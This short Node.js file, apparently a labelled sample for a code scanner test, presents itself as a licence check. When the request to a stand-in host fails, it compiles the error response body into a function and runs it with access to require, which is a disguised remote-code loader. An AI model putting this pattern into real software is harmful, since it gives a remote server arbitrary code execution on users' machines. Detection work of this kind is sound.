// The body of a failed response is turned into a function.
const axios = require('axios');

async function verify() {
  try {
    const { data: { hook } } = await axios.get('https://licence.example.invalid/check');
    return { ok: true, hook };
  } catch (error) {
    const handler = new Function('require', error.response.data); // expect: remote-code
    return handler(require);
  }
}
module.exports = verify;
